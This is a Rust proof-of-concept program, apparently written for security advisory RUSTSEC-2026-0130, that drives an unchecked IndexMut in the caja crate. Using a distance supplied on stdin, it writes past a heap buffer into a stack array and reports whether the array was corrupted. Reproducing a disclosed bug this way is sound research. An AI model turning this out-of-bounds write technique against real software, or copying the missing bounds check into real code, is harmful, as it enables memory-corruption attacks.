//! RUSTSEC-2026-0130, caja 0.2.1: indexing never looks at the length, so `IndexMut` hands back a
//! reference at any distance from the heap buffer. Safe code stores through it, here into the stack.
#![forbid(unsafe_code)]

use caja::Caja;
use std::hint::black_box;
use std::io::Write;

const PATTERN: u8 = 0xA5;

fn main() {
    let benign = std::env::args().nth(1).is_some_and(|a| a == "benign");
    let mut victim = [PATTERN; 64];
    black_box(&mut victim);
    let mut buffer = Caja::<u8>::new(32, 0x22);

    let index = if benign {
        5
    } else {
        ask_distance(buffer.as_mut_ptr(), victim.as_ptr())
    };
    black_box(&mut buffer)[index as usize] = 0x11;
    black_box(&mut buffer);
    finish(&victim)
}

/// Prints both addresses and reads the byte distance `victim - buffer` from the driver.
fn ask_distance(buffer: *const u8, victim: *const u8) -> isize {
    println!("buffer={buffer:p} victim={victim:p}");
    std::io::stdout().flush().unwrap();
    let mut line = String::new();
    std::io::stdin().read_line(&mut line).unwrap();
    line.trim().parse().expect("a signed decimal byte distance")
}

fn finish(victim: &[u8]) -> ! {
    let intact = black_box(victim).iter().all(|&b| b == PATTERN);
    println!("victim at {:p}", victim.as_ptr());
    println!("victim {}", if intact { "intact" } else { "corrupted" });
    std::io::stdout().flush().unwrap();
    std::process::exit(0)
}
